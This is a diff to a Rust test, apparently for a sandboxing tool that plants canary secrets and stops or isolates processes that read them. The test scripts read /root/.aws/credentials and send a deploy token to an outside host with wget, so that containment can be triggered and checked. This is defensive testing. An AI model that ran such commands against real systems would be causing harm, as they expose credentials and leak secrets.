@@ -9,27 +9,25 @@ fn a_file_isolates_a_token_terminates_and_each_run_has_its_own() {
     let canaries = "[[canaries]]\nenv = 'DEPLOY'\ntext = 'dk_{token}'\nresponse = 'terminate'
         [[canaries]]\nfile = '/root/.aws/credentials'\nresponse = 'isolate'";
     user.file("p.toml", server.policy() + canaries);
-    let run = user.sh(
-        &["--policy", "p.toml"],
-        "ls /root/.aws; wget -qO- http://allowed.test/$DEPLOY; sleep 9999",
-    );
+    let script = "ls /root/.aws; wget -qO- http://allowed.test/$DEPLOY; sleep 9999";
+    let run = user.sh(&["--policy", "p.toml"], script);
     assert!("credentials\n".starts_with(&run.text(137)));
     assert_eq!(server.connections(), 0);
     user.assert_ended("terminated");
     user.assert_claim(&[]);
     let planted = user.events("canary.plant");
-    let report = user.answer(&["report"], "claim");
+    let report = user.report();
     assert!(planted[1]["seq"].as_u64() < user.events("jail.start")[0]["seq"].as_u64());
-    assert_eq!(
-        (&report["findings_count"], &report["findings"][0]["seen_in"]),
-        (&1.into(), &"head".into())
+    assert!(
+        report["findings_count"] == 1 && report["findings"][0]["seen_in"] == "head",
+        "{report}"
     );
     assert_eq!(user.events("run.contain")[0]["by"], planted[0]["rule"]);
 
     let running = user
         .start(&["--name", "box", "--policy", "p.toml"], "cat /root/.aws/credentials; sleep 9999");
     eventually(|| {
-        user.casemate(&["events", "box"]).stdout.windows(7).any(|text| text == b"isolate")
+        String::from_utf8_lossy(&user.casemate(&["events", "box"]).stdout).contains("isolate")
     });
     user.exec(&[], "true").assert_failed("is isolated");
     assert_ne!(user.events("canary.plant")[0]["token"], planted[0]["token"]);
